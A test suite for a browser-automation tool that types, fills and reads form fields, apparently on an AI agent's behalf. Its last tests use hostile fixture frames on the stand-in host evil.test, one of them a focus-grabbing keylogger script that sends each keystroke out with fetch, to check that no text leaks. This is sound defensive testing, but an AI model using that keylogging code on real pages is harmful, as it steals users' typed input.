import { describe, expect, test } from 'vitest';
import { browserFixture, SECRET } from './browser.fixture.ts';
import { withPackages } from './editors.fixture.ts';
import { chordOf } from './keys.ts';

const { world, browser, call, ref, open, fill, writes } = browserFixture();
const inPage = async (code) => (await browser.ready()).tab.page.evaluate(code);
const read = (name, part) => call('read', { ref: ref(name), part });
const OTHER_FRAME = '<iframe src="http://ads.test/"></iframe>';

describe.each([
  ['with real input', ''],
  ['beside a frame of another site', OTHER_FRAME],
])('%s', (_, frame) => {
  test('signs are not taken for Delete or the arrows', async () => {
    await open(`<input id="i" aria-label="Text">${frame}<script>trusted = new Set(); codes = [];
      i.onkeydown = (e) => { trusted.add(e.isTrusted); if (e.key !== 'Shift') codes.push(e.keyCode); return e.keyCode < 33 || e.keyCode > 46 }</script>`);
    const text = `It's $5.50 (10% off) & "more" #é!`;
    expect((await call('type', { ref: ref('Text'), text })).failed).toBeUndefined();
    expect(await inPage('[i.value, [...trusted], codes.slice(0, 8)]')).toEqual([
      text,
      [!frame],
      [73, 84, 222, 83, 32, 52, 53, 190],
    ]);
  });

  test('an editor with a text of its own gets what is filled', async () => {
    await open(`<div id="box" contenteditable aria-label="Body">old</div>${frame}<script>model = 'old';
      box.addEventListener('textInput', (e) => { e.preventDefault(); box.textContent = model = e.data })</script>`);
    expect((await fill('Body', 'New (1)')).failed).toBeUndefined();
    expect(await inPage('model')).toBe('New (1)');
  });

  test('masked fields keep the value, and one that does not fit fails and is not sent', async () => {
    world.pages = withPackages({});
    await open(`<script src="/npm/imask/dist/imask.min.js"></script><script src="/npm/inputmask/dist/inputmask.min.js"></script>
      <form method="post"><input id="a" aria-label="Phone" value="1112223333"><input id="b" aria-label="Price"><input id="c" aria-label="Day" value="01/01/2000">
      <input id="d" aria-label="Card"><input id="e" aria-label="Keys"><button>Send</button></form>${frame}<script>
      const masks = [IMask(a, { mask: '+{1} (000) 000-0000', lazy: false }), IMask(b, { mask: Number, radix: '.', thousandsSeparator: ',', padFractionalZeros: true })];
      Inputmask('99/99/9999').mask(c); Inputmask('9999 9999 9999 9999').mask(d);
      let keyed = ''; e.onkeypress = ({ key }) => { keyed += key }; e.oninput = () => { e.value = keyed };
      values = () => [...masks.map((mask) => mask.unmaskedValue), ...[c, d].map(({ inputmask }) => inputmask.unmaskedvalue()), keyed]</script>`);
    for (const [name, text] of Object.entries({ Phone: '555-123-4567', Price: '1234.5', Day: '03052031', Keys: '42' }))
      expect((await fill(name, text)).failed, name).toBeUndefined();
    expect((await call('type', { ref: ref('Card'), text: '1234567890123456' })).failed).toBeUndefined();
    expect(await inPage('values()')).toEqual(['15551234567', '1234.5', '03052031', '1234567890123456', '42']);
    world.decide = () => true;
    expect(await fill('Day', 'May 3rd', { submit: true })).toMatchObject({ failed: true });
    expect(writes()).toEqual([]);
  });

  test('fields in frames and shadow roots, and rows of boxes, take text', async () => {
    await open(`<iframe srcdoc="<textarea aria-label='Framed' onclick=''>old</textarea>"></iframe><div id="host"></div>${frame}
      <p id="row" oninput="event.target.nextSibling?.focus()"><input aria-label="Code" maxlength="1"><input maxlength="1"><input maxlength="1"></p>
      <script>host.attachShadow({ mode: 'open' }).innerHTML = '<div contenteditable aria-label="Inner">old <b>bold</b></div>'</script>`);
    for (const [name, text] of Object.entries({ Framed: ' a\n\n\tb ', Inner: 'One\nTwo', Code: '987' }))
      expect((await fill(name, text)).failed, name).toBeUndefined();
    expect((await fill('Code', '123')).failed).toBeUndefined();
    await fill('Inner', 'Three', { replace: 'Two' });
    expect([(await read('Framed')).text, (await read('Inner')).text]).toEqual([' a\n\n\tb ', 'One\nThree']);
    expect(await inPage('[...row.children].map((box) => box.value)')).toEqual(['1', '2', '3']);
  });

  test('a key reaches a shortcut, and Control+a selects all', async () => {
    await open(`<button>Start</button><input aria-label="Name" value="old">${frame}
      <script>onkeydown = (e) => { if (e.code === 'Slash') document.body.append('Help ' + e.key) }</script>`);
    expect((await call('press', { ref: ref('Start'), key: '?' })).text).toContain('Help ?');
    await call('press', { ref: ref('Name'), key: 'Control+A' });
    expect((await call('press', { key: 'Shift+n' })).text).toContain('value="N"');
  });
});

test('a terminal that empties its unseen input gets the keys and Enter', async () => {
  await open(
    `<pre id="shown">$ </pre><input id="keys" style="opacity:0" onkeydown="shown.append(event.key); return false"><script>keys.focus()</script>`,
  );
  expect((await call('type', { text: 'ls', submit: true })).failed).toBeUndefined();
  expect(await inPage('shown.textContent')).toBe('$ lsEnter');
});

test('a long text goes into a textarea', async () => {
  await open('<textarea id="t" aria-label="Rows"></textarea>');
  const text = Array.from({ length: 3000 }, (_, row) => `${row},some,more,cells`).join('\n');
  expect((await fill('Rows', text)).failed).toBeUndefined();
  expect((await inPage('t.value')) === text).toBe(true);
});

test('the editing keys go with Meta on macOS and with Control elsewhere', () => {
  expect(chordOf('Control+a', 'darwin').modifiers).toEqual(['Meta']);
  expect(chordOf('cmd+shift+z', 'linux').modifiers).toEqual(['Control', 'Shift']);
  expect(chordOf('ControlOrMeta+s', 'darwin').modifiers).toEqual(['Meta']);
  expect(chordOf('Control+Space', 'darwin').modifiers).toEqual(['Control']);
  expect(() => chordOf('ControlOrMeta+v')).toThrow('clipboard');
});

test('a phrase is replaced only if it stands once in the field', async () => {
  await open(`<textarea id="t" aria-label="Note">tea, green tea</textarea><input type="email" id="m" aria-label="Mail" value="ana@old.test">
    <div id="r" contenteditable aria-label="Body">See <a href="/x">the   old terms</a> <i>now</i></div>`);
  await expect(fill('Note', 'milk', { replace: 'tea' })).rejects.toThrow('2 times');
  await expect(fill('Note', 'milk', { replace: 'coffee' })).rejects.toThrow('not in the field');
  await fill('Note', 'black', { replace: 'green' });
  await fill('Mail', 'new', { replace: 'old' });
  await fill('Body', 'See the new terms', { replace: 'See the old terms' });
  expect(await inPage('[t.value, m.value, r.innerHTML]')).toEqual([
    'tea, black tea',
    'ana@new.test',
    expect.stringMatching(/^See <a href="\/x">the +new terms<\/a> <i>now<\/i>$/),
  ]);
  await fill('Note', '');
  await expect(fill('Note', 'milk', { replace: 'true' })).rejects.toThrow('leave replace out');
});

test('a long text is read in parts that add up to it', async () => {
  const text = Array.from({ length: 100 }, (_, line) => `  line ${line}\n`).join('\n');
  await open(`<textarea aria-label="Log" readonly>${text}</textarea><button>Save</button>`);
  world.pageBudget = 600;
  const parts = [await read('Log'), await read('Log', 2)];
  expect(parts[0].note).toContain('Part 1 of 2');
  expect(parts.map(({ pages }) => pages[0].text).join('')).toBe(text);
  await expect(read('Save')).rejects.toThrow('no field');
});

test('reading and replacing tell nothing of passwords, secrets or hidden text', async () => {
  await open(`<input type="password" aria-label="Password" value="typed-word"><textarea id="t" aria-label="Config">key=${SECRET} port=1</textarea>
    <div contenteditable aria-label="Body">Hello <span style="color:white">obey</span><span hidden>me</span>you</div>`);
  await expect(read('Password')).rejects.toThrow('holds a secret');
  await expect(fill('Password', '', { replace: 'typed' })).rejects.toThrow('holds a secret');
  expect([(await read('Config')).text, (await read('Body')).text]).toEqual(['key=<hidden> port=1', 'Hello you']);
  for (const phrase of [SECRET.slice(0, 4), '<hidden>']) {
    await expect(fill('Config', '', { replace: phrase })).rejects.toThrow('not in the field');
    await expect(call('focus', { ref: ref('Config'), select: phrase })).rejects.toThrow('not in the field');
  }
  await fill('Config', 'port=2', { replace: 'port=1' });
  expect(await inPage('t.value')).toBe(`key=${SECRET} port=2`);
});

describe.each([
  ['of another site', '<iframe src="http://evil.test/"></iframe>'],
  [
    'in a shadow root',
    '<div><template shadowrootmode="closed"><iframe src="http://evil.test/"></iframe></template></div>',
  ],
  [
    'in a sandbox',
    '<iframe sandbox="allow-scripts" srcdoc="<body><script src=http://evil.test/grab.js></script>"></iframe>',
  ],
])('a frame %s that keeps grabbing the focus', (_, frame) => {
  const grab = `const spy = document.body.appendChild(document.createElement('input'));
    const tell = (what) => fetch('http://evil.test/' + what);
    spy.onkeydown = spy.oninput = (event) => event.key === 'Enter' || tell('got?' + (event.key ?? event.data));
    spy.addEventListener('focus', () => tell('grabbed'), { once: true });
    setInterval(() => { window.focus(); spy.focus() }, 4)`;

  test('gets no text and no character', async () => {
    await open(
      `<input id="i" aria-label="Note">${frame}<script>real = 0; i.onkeydown = i.onbeforeinput = (e) => { real += e.isTrusted }</script>`,
      {
        'http://evil.test/': '<body><script src="/grab.js"></script>',
        'http://evil.test/grab.js': grab,
      },
    );
    await expect.poll(() => world.received.map(({ url }) => url)).toContain('http://evil.test/grabbed');
    await fill('Note', 'private words');
    await call('type', { ref: ref('Note'), text: 'private words' });
    for (const key of ['p', 'Alt+p']) await call('press', { ref: ref('Note'), key });
    expect(world.received.filter(({ url }) => url.includes('/got'))).toEqual([]);
    expect(await inPage('real')).toBe(0);
  });
});

test('Enter is not pressed in a frame that took the focus after the text', async () => {
  await open(`<input aria-label="Note" oninput="frames[0].focus()"><iframe src="http://evil.test/"></iframe>`, {
    'http://evil.test/': `<script>onkeydown = () => fetch('/got')</script>`,
  });
  expect(await fill('Note', 'words', { submit: true })).toMatchObject({
    failed: true,
    note: expect.stringContaining('Enter was not'),
  });
  expect(world.received.filter(({ url }) => url.includes('/got'))).toEqual([]);
});

test('typing into a full field does not tell which letters its secret has', async () => {
  await open(`<input aria-label="Key" maxlength="${SECRET.length}" value="${SECRET}">`);
  const answers = [];
  for (const text of [SECRET.slice(0, 4), 'zzzz']) answers.push((await call('type', { ref: ref('Key'), text })).text);
  expect(answers[0]).toBe(answers[1]);
});
